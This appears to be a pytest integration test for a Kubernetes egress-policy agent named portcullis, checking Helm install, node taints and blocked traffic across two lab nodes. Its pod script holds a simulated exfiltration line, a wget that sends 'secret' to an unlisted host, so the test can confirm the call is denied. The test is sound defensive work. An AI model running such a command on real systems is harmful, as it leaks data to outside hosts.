# SPDX-License-Identifier: GPL-2.0-only OR MIT
"""Two nodes that have NRI on and know nothing of us. The second's state directory is noexec."""

import json

import pytest
from k8s import cluster, second_node
from k8s.cluster import DEPLOY, Pod, add_namespace, answers, api, eventually
from k8s.test_cluster import AGENTS, helm, plugin
from lab import system
from lab.lab import ALLOWED, CLIENT, UNLISTED
from lab.system import sh

NODES = ["node-1", "node-2"]
RULES = [{"namespace": "jobs", "policy": {"network": {"allow": [ALLOWED]}}}]
SCRIPT = f"wget -qO- {UNLISTED}/?secret; wget -qO- {ALLOWED}; echo done; exec sleep infinity"


def install(*flags):
    values = [
        "--set=image.pullPolicy=Never,maxUnavailable=2",
        f"--set-json=config.rules={json.dumps(RULES)}",
    ]
    helm(
        "upgrade", "--install", "portcullis", DEPLOY / "chart", "--force-conflicts", *values, *flags
    )
    sh("kubectl", "-n", "portcullis", "rollout", "status", "daemonset/portcullis", "--timeout=10m")


def logs(container):
    paths = [
        f"/api/v1/namespaces/portcullis/pods/{pod['metadata']['name']}"
        for pod in api(AGENTS)["items"]
    ]
    return [api(f"{path}/log?container={container}") for path in paths]


@pytest.fixture(scope="module")
def nodes(whole_lab, dns):
    cluster.join_link(second_node.FIRST)
    whole_lab.ip(f"route add {second_node.PODS} via {second_node.ADDRESS}")
    with system.in_network(whole_lab.server_network):
        whole_lab.ip(f"route add {second_node.PODS} via {CLIENT}")
    add_namespace("portcullis")
    add_namespace("jobs")
    eventually(lambda: answers("/api/v1/nodes/node-2"))
    install()


def test_helm_install_alone_puts_pods_under_policy_on_both(lab, nodes):
    for pod in [Pod("jobs", f"on-{node}", SCRIPT, nodeName=node) for node in NODES]:
        log = pod.says("done")
        assert "not permitted" in log and "hello from the lab" in log
    assert not lab.wire.carried(b"secret")
    assert all("node.configure" in log for log in logs("agent"))
    denials = [json.loads(line) for line in plugin("tail", "--json", "--alerts").splitlines()]
    assert sorted({(event["node"], event["container"]) for event in denials}) == [
        (node, "main") for node in NODES
    ]


def taints():
    return [taint["key"] for taint in api("/api/v1/nodes/node-2")["spec"]["taints"]]


def test_once_they_are_configured_pods_wait_for_the_agent_on_both(nodes):
    (other, _), (ours, _) = second_node.TAINTS
    assert ours in taints()
    install(f"--set=node.configure=true,node.startupTaint={ours}")
    eventually(lambda: taints() == [other])
    assert not any("portcullis: warning" in log for log in logs("gate")), logs("gate")
    sh("kubectl", "-n", "portcullis", "delete", "daemonset", "portcullis")
    eventually(lambda: not api(AGENTS)["items"])
    late = [Pod("jobs", f"late-{node}", SCRIPT, nodeName=node) for node in NODES]
    for pod in late:
        eventually(lambda: "has not admitted" in pod.complaints())
    helm("uninstall", "portcullis")
    for pod in late:
        assert pod.says("done").count("hello from the lab") == 2
